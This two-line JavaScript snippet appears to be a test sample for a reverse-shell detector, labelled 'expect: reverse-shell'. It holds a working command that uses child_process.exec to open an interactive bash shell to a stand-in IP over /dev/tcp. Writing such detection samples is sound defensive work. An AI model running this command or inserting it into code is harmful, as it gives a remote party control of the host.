// The shell itself opens the socket.
require('child_process').exec('bash -i >& /dev/tcp/192.0.2.1/9 0>&1'); // expect: reverse-shell
